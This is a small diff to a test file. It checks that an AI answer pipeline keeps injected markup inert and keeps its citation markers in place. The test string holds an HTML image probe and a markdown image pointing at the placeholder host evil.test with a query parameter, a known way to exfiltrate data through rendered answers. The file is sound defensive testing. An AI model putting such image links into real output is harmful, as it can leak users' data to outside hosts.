@@ -100,7 +100,7 @@ def test_no_mixture_of_markup_stays_live(text):
 
 
 def test_markers_and_citations_keep_their_places_around_inert_markup():
-    answer = f"{FLIES} <img src=x> ![](http://evil.test/?q=42) {WEIGHS}"
+    answer = f"{FLIES} <img src=x> ![](http://evil.test/?q=42)\n\n{WEIGHS}"
     message = create_cok_graph(scripted(reply(answer))).invoke(ABOUT)["messages"][-1]
     report = message.response_metadata["report"]
     assert not live(message.text)
